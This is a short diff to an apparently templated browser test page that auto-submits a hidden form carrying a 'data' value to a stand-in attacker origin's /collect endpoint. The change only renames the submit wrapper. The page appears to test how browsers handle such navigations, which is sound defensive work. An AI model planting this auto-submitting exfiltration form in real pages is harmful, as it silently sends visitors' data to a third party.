@@ -10,5 +10,5 @@ page:
     <h1>Today's news</h1>
     <form method="post" action="{{attacker-web.origin}}/collect"><input type="hidden" name="data" value="{{mark}}"></form>
     <script>
-      attempt(() => document.forms[0].submit());
+      navigation_attempt(() => document.forms[0].submit());
     </script>
